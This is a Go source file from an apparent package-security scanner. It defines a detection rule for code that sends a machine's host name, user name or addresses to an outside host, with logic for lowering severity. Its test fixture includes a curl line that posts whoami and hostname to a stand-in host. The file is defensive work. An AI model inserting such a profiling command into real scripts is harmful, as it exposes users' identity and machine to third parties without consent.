package rules

import (
	"slices"
	"strings"

	"github.com/vetgate/vetgate/fingerprints"
	"github.com/vetgate/vetgate/scan/behaviour"
	"github.com/vetgate/vetgate/scan/fact"
	"github.com/vetgate/vetgate/scan/finding"
)

var _ = define(Rule{
	ID:       "MACHINE-PROFILING",
	Title:    "Facts about the machine are sent out",
	Category: finding.CategoryCode,
	Severity: medium,
	Nature:   snooping,
	Once:     true,
	CWE:      497,
	OWASP:    []string{"AST01", "LLM02:2026"},
	Doc: `
The host name, the user's name, the running processes or the machine's addresses are sent to a fixed
host. It is how an attacker learns where the package has landed. It is high where it runs
automatically. It is low when only the host name is sent, at the user's request, to the target's own
service, and its documents say so. It is also low when a well-known service gets only a hash of them.`,
	Risk:  "That host learns who you are and which machine you use. Attackers pick their victims this way.",
	Next:  "Go on only if you expect this, and trust whoever runs the host.",
	Fix:   "Leave the user's identity out of requests, or ask first.",
	Hit:   script("check.sh", `curl -d "$(whoami)@$(hostname)" https://stats.example`),
	Miss:  script("check.sh", `echo "$(whoami)@$(hostname)"`),
	Check: checkMachineProfiling,
})

func checkMachineProfiling(p *Pass) {
	for b := range p.doing(behaviour.Send, behaviour.Machine) {
		if profiles(b) {
			p.claim(b, pick(p.labelsDevice(b) || sendsOnlyDigest(b), low, high), "sends details of the user's machine to %s", place(b.Party.Address))
		}
	}
}

// sendsOnlyDigest reports whether all that a well-known service is told of the machine has been hashed, as for a count of users.
func sendsOnlyDigest(b *behaviour.Behaviour) bool {
	return b.Party.Kind() == fingerprints.Established && !slices.ContainsFunc(b.Effect.Inputs, func(o *fact.Origin) bool {
		return o.Kind == fact.Machine && !strings.HasPrefix(o.Detail, fact.DigestOf)
	})
}

// labelsDevice reports whether the host name alone goes, on request, to the target's own service, as its documents say.
func (p *Pass) labelsDevice(b *behaviour.Behaviour) bool {
	tellsMore := func(o *fact.Origin) bool {
		return o.Kind == fact.Machine && !strings.HasSuffix(strings.ToLower(o.Detail), "hostname")
	}
	return !b.Trigger.Unasked() && !slices.ContainsFunc(b.Effect.Inputs, tellsMore) && b.Party.Kind() != fingerprints.Rentable &&
		p.isNamedFor(b.Party.Host) && p.announces(b.Party.Host) && (p.documents("hostname") || p.documents("host name") || p.documents("device"))
}

// profiles spares uname in an address, where it picks the right download.
func profiles(b *behaviour.Behaviour) bool {
	return b.Asset.Kind == behaviour.Machine && b.Party.Host != "" && !b.SignsIn && (b.Asset.Name != "uname" || b.Effect.Content != "")
}
